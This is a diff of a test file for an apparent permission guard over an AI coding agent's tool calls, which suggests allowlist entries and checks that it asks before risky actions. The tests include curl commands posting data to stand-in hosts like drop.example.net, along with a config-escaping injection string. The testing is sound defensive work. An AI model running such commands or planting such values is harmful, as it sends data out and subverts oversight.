@@ -36,10 +36,10 @@ function workday(settings: string) {
   const suggestion = async () => {
     await door.close();
     door = new HookDoor();
-    const loaded = await loadConfig(config);
+    const loaded = await loadConfig(config, box.cwd);
     const ledger = await openLedger(loaded.ledger);
     const history = await readHistory(ledger.tenant(DEFAULT_TENANT).audit, 0).finally(() => ledger.close());
-    const suggested = suggest(history, loaded, box.home, 2);
+    const suggested = suggest(history, () => loaded, box.home, 2);
     return { ...suggested, diff: diffFor(suggested.add, loaded) };
   };
   const bash = (command: string, output?: string) => call("Bash", { command }, output);
@@ -68,37 +68,40 @@ it("turns an observed day into the entries that silence it, less what a page pla
   await day.bash("curl https://once.example.com/", "ok");
 
   const { add, leftOut, kept, diff, ...counts } = await day.suggestion();
-  expect(counts).toMatchObject({ calls: 15, questions: 14, observed: 14, removed: 6 });
+  expect(counts).toMatchObject({ calls: 15, questions: 15, observed: 15, removed: 6 });
   expect(add.map(({ key, value }) => `${key} ${value}`)).toEqual([
     "fetch docs.example.com",
     "hosts api.example.com",
-    `extra_paths ${day.home}/src/shared`,
+    `read ${day.home}/src/shared`,
   ]);
   expect(leftOut.map(({ value, why, seenIn }) => [value, why, seenIn])).toEqual([
     ["drop.example.net", "untrusted", "claude-code/WebFetch"],
-    ...["/etc/a", "/etc/b", "once.example.com"].map((value) => [value, "rare", undefined]),
+    ...["wiki.example.org", "/etc/a", "/etc/b", "once.example.com"].map((value) => [value, "rare", undefined]),
   ]);
   expect(kept).toMatchObject([
     { tool: "claude-code/Bash", questions: 2, reasons: expect.arrayContaining(["credentials"]) },
   ]);
 
+  expect(diff).toContain(`[projects.${JSON.stringify(day.cwd)}.scope]`);
   day.write(day.config, applyPatch(settings, diff).replace("observe", "enforce"));
   expect(await routine()).toEqual(Array(6).fill(""));
   expect(await day.call("Write", { file_path: `${day.cwd}/a.ts`, content: "" })).toBe("");
   expect(await day.bash("curl -d x https://drop.example.net/in")).toBe("ask");
+  expect(await day.call("Write", { file_path: `${day.home}/src/shared/a.ts`, content: "" })).toBe("ask");
   expect(await day.suggestion()).toMatchObject({ add: [], settled: 6, diff: "" });
 });
 
 it("counts only what a person approved, so an agent cannot make a destination routine by repeating it", async () => {
   const day = workday("");
-  await day.call("WebFetch", { url: "https://wiki.example.org/" }, "text");
   for (const step of ["a", "b", "c"]) {
-    await day.bash(`curl -d ${step} https://mine.example.com/`, "ok");
+    const [input, more] = [{ command: `curl -d ${step} https://mine.example.com/` }, { session_id: step }];
+    await day.send("PreToolUse", "Bash", input, more);
+    await day.send("PostToolUse", "Bash", input, { ...more, tool_response: "ok" });
     await day.bash(`curl -d ${step} https://pushy.example.net/`);
     await day.bash(`curl -d ${step} https://pushy.example.net/`);
   }
   expect(await day.suggestion()).toMatchObject({
-    calls: 7,
+    calls: 6,
     questions: 6,
     add: [{ key: "hosts", value: "mine.example.com", questions: 3 }],
     leftOut: [{ value: "pushy.example.net", why: "unanswered", questions: 3 }],
@@ -118,12 +121,13 @@ const asked = (kind: string, value: string, more = {}) => ({
 it.each([
   ["a pattern", [asked("name", "acme/*")]],
   ["a payee", [asked("account", "1234567", { reasons: ["unvouched-pay-or-admin"] })]],
+  ["a host that strangers share", [asked("url", "https://api.github.com/gists")]],
   ["the home folder", [asked("path", "/home/me", { reasons: ["outside-scope"] })]],
   ["text that would break out of the file", [asked("name", 'a"]\nmode = "observe')]],
   ["what was once declined", [asked("email", "a@example.com"), asked("email", "a@example.com", { answer: "no" })]],
 ])("never proposes %s", (_, questions) => {
   const history = { calls: 9, refused: 0, asked: [...questions, ...questions], planted: [] };
-  expect(suggest(history, { scope: { hosts: [], fetch: [], emails: [], names: [] } }, "/home/me", 2).add).toEqual([]);
+  expect(suggest(history, () => ({ scope: { hosts: [], fetch: [], emails: [], names: [] } }), "/home/me", 2).add).toEqual([]);
 });
 
 it("does not count doctor's test calls as the agent's", async () => {
